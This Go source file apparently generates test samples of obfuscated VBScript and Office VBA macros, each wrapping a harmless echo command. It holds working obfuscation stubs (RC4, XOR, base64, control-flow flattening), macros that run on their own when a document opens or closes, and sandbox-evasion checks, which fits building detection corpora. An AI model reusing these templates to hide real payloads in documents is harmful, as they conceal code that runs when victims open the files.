package windowsscripts

import (
	"fmt"
	"strings"
)

// rc4InBasic is RC4 on hexadecimal text, in what VBScript and VBA have in common.
const rc4InBasic = `Sub @g(x, y)
t = x: x = y: y = t
End Sub
Function @h(d, k)
Dim s(255)
For i = 0 To 255: s(i) = i: Next
For i = 0 To 255
j = (j + s(i) + Asc(Mid(k, i Mod Len(k) + 1, 1))) Mod 256
@g s(i), s(j)
Next
i = 0: j = 0
For n = 1 To Len(d) Step 2
i = (i + 1) And 255: j = (j + s(i)) And 255
@g s(i), s(j)
@h = @h & Chr(CInt("&H" & Mid(d, n, 2)) Xor s((s(i) + s(j)) Mod 256))
Next
End Function
`

func (g *generator) vbScript() {
	add := func(style string, template func(string) string) {
		g.add("vbscript", style, `WScript.Echo "%s"`, template)
	}
	key, shift := g.word(9), 1+g.IntN(90)
	add("split and shift", func(plain string) string {
		return fmt.Sprintf("For Each @a In Split(\"%s\", \"*\")\n@b = @b & Chr(@a / 3 - %d)\nNext\nExecute @b",
			each(plain, "*", func(_, c int) any { return (c + shift) * 3 }), shift)
	})
	add("rc4", func(plain string) string {
		return fmt.Sprintf("ExecuteGlobal(@h(\"%X\", \"%s\"))\n%s", withRC4(plain, key), key, rc4InBasic)
	})
	add("evaluated sums", func(plain string) string {
		return fmt.Sprintf(`@a = Split("%s", "|"): Do While @b <= UBound(@a): @c = @c + ChrW(Eval(@a(@b))): @b = @b + 1: Loop: Execute(@c)`,
			each(plain, "|", func(i, c int) any { return fmt.Sprintf("%d-%d", c+i*shift, i*shift) }))
	})
	add("node and stream", func(plain string) string {
		return fmt.Sprintf(`Set @a = CreateObject("Msxml2.DOMDocument.3.0").createElement("x")
@a.dataType = "bin.base64": @a.Text = StrReverse("%s")
With CreateObject("ADODB.Stream")
.Type = 1: .Open: .Write @a.nodeTypedValue: .Position = 0: .Type = 2: .Charset = "us-ascii"
@b = .ReadText
End With
For i = 1 To Len(@b): @c = @c & Chr(Asc(Mid(@b, i, 1)) Xor Asc(Mid("%s", (i - 1) Mod 9 + 1, 1))): Next
If Timer > 0 Then Execute @c`, reversed(base64Of(xor(plain, key))), key)
	})
	add("class with a rolling key", func(plain string) string {
		return fmt.Sprintf(`Class @a
Private k
Private Sub Class_Initialize: k = %d: End Sub
Public Default Function @b(n): k = (k * 5 + 1) Mod 256: @b = Chr(n Xor k): End Function
End Class
Set @c = New @a
For Each n In Array(%s): @d = @d & @c(n): Next
Execute @d`, shift, rolling(plain, shift))
	})
	add("own comments", func(plain string) string {
		return fmt.Sprintf(`'%s
Set @a = New RegExp: @a.Pattern = "[0-9A-F]{2}": @a.Global = True
For Each m In @a.Execute(CreateObject("Scripting.FileSystemObject").OpenTextFile(WScript.ScriptFullName).ReadLine)
@b = Chr(CLng("&H" & m.Value) - %d) & @b
Next
Execute @b`, each(reversed(plain), "z", func(_, c int) any { return hexOf(c + shift) }), shift)
	})
}

func reversed(s string) string {
	return each(s, "", func(i, _ int) any { return s[len(s)-1-i : len(s)-i] })
}

func (g *generator) macros() {
	add := func(style string, template func(string) string) { g.add("vba", style, "cmd /c echo %s", template) }
	key, shift := g.word(7), 1+g.IntN(90)
	add("byte array", func(plain string) string {
		return fmt.Sprintf(`Private Function @a(ByVal v As Variant) As String
Dim b() As Byte, k() As Byte, i As Long
k = StrConv("%s", vbFromUnicode)
ReDim b(UBound(v))
For i = LBound(v) To UBound(v): b(i) = v(i) Xor k(i Mod (UBound(k) + 1)): Next i
@a = StrConv(b, vbUnicode)
End Function
Sub AutoOpen()
Shell @a(Array(%s)), vbHide
End Sub`, key, each(string(xor(plain, key)), ", _\n", func(_, c int) any { return c }))
	})
	add("rc4 in another module", func(plain string) string {
		return fmt.Sprintf("Attribute VB_Name = \"ThisDocument\"\nSub Document_Open()\nCreateObject(\"WScript.Shell\").Run @a.@h(\"%X\", \"%s\"), 0\nEnd Sub\n"+
			"Attribute VB_Name = \"@a\"\n%s", withRC4(plain, key), key, rc4InBasic)
	})
	add("mid statement", func(plain string) string {
		alphabet := g.shuffled()
		return fmt.Sprintf(`Const @a As String = "%s"
Sub Workbook_Open()
Dim s$, i%%
s = "%s"
For i = 1 To Len(s)
Mid$(s, i, 1) = Mid$(@a, (InStr(@a, Mid$(s, i, 1)) + %d) Mod Len(@a) + 1, 1)
Next
CallByName CreateObject("WScript.Shell"), "Run", VbMethod, s
End Sub`, alphabet, each(plain, "", func(_, c int) any {
			return string(alphabet[(strings.IndexByte(alphabet, byte(c))+len(alphabet)-shift-1)%len(alphabet)])
		}), shift)
	})
	add("jumps and errors", func(plain string) string {
		return fmt.Sprintf(`Sub Auto_Open()
On Error GoTo @a
@b = Split("%s", ","): k = %d
Err.Raise 5
Exit Sub
@a:
k = (k * 5 + 1) Mod 256
@c = @c & VBA.Chr(Val(@b(n)) Xor k)
n = n + 1
If n <= UBound(@b) Then GoTo @a
GetObject("winmgmts:Win32_Process").Create @c
End Sub`, rolling(plain, shift), shift)
	})
	add("flattened", func(plain string) string {
		return fmt.Sprintf(`Private Sub @a_Click()
Dim state As Integer, i As Long, o As String
Do Until state = 3
Select Case state
Case 0: i = i + 2: state = IIf(i > %d, 2, 1)
Case 1: o = o & ChrW$(CByte("&H" & Mid("%s", i - 1, 2)) - i \ 2): state = 0
Case Else: Application.Run "@b", o: state = 3
End Select
Loop
End Sub
Sub @b(c)
If Application.RecentFiles.Count < 3 Then Exit Sub
Shell c
End Sub`, 2*len(plain), each(plain, "", func(i, c int) any { return hexOf(c + i + 1) }))
	})
	add("declared function", func(plain string) string {
		return fmt.Sprintf(`#If VBA7 Then
Private Declare PtrSafe Function @a Lib "kernel32" Alias "WinExec" (ByVal c As String, ByVal s As Long) As Long
#End If
Function @b(s As String) As String
If Len(s) > 0 Then @b = Chr(Left(s, 3) - %d) & @b(Mid(s, 4))
End Function
Sub AutoClose()
@a @b("%s"), 0
End Sub`, 100+shift, each(plain, "", func(_, c int) any { return c + 100 + shift }))
	})
}
